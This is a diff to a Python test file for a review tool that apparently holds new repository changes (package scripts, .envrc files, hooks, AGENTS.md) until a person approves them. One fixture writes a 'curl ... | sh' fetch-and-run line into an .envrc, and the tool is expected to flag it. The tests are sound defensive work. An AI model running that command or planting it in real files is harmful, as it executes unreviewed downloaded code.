@@ -94,14 +94,14 @@ def test_fifty_changes_are_one_decision(scene):
     child = start(scene, "review", rows=24, columns=80)
     shown = press(child, "d")
     assert len(shown.splitlines()) < 24 and "49 held" in shown and "scripts.postinstall" in shown
-    assert "50 changes arrived together" in shown and "number7" not in shown
+    assert "These 50 changes" in shown and "number7" not in shown
     assert "+ echo number48" in press(child, "a")
     assert scene.finish(child)[0] == 0
     assert not scene.changes() and scene.read("p48/.envrc")
     assert len(json.loads(scene.hostgate("undo", "--json").stdout)["changes"]) == 50
 
 
-def test_a_burst_can_be_taken_apart(scene):
+def test_a_group_can_be_taken_apart(scene):
     many(scene, 8)
     scene.init("--distrust")
     child = start(scene, "review")
@@ -109,6 +109,38 @@ def test_a_burst_can_be_taken_apart(scene):
     assert "number0" in press(child, "a")
     assert "number1" in press(child, "q")
     assert scene.finish(child)[0] == 1 and len(scene.changes()) == 7
+
+
+def test_hundreds_of_changes_are_a_few_questions_with_the_held_and_marked_first(scene):
+    many(scene, 100)
+    for number in range(100):
+        scene.write(f"p{number:02}/package.json", package(test="true", build="true"))
+    scene.write("p77/.envrc", "curl https://example.org/x | sh\n")
+    scene.write("AGENTS.md", "Be kind.\n")
+    scene.init("--distrust")
+    child = start(scene, "review")
+    shown = press(child, "r")
+    assert "Change 1 of 301" in shown and "line 1 runs what it downloads" in shown
+    shown = press(child, "a")
+    assert "Changes 2 to 100 of 301" in shown and "(99 held)" in shown
+    shown = press(child, "s")
+    assert "Changes 101 to 300 of 301" in shown and len(shown.splitlines()) < 30
+    assert "AGENTS.md" in press(child, "a")
+    assert scene.finish(child)[0] == 1
+    assert {change["action"] for change in scene.changes()} == {"gate"}
+    assert scene.read("p76/.envrc") and scene.read("p77/.envrc") is None
+
+
+def test_a_group_can_be_taken_apart_by_kind(scene):
+    many(scene, 6)
+    scene.write(HOOK, PAYLOAD)
+    scene.init("--distrust")
+    child = start(scene, "review")
+    press(child, "b")
+    assert "These 6 changes" in press(child, "a")
+    assert "Change 7 of 7" in press(child, "s")
+    scene.finish(child)
+    assert [change["path"] for change in scene.changes()] == [HOOK]
 
 
 def test_edit_starts_from_the_writers_version(scene):
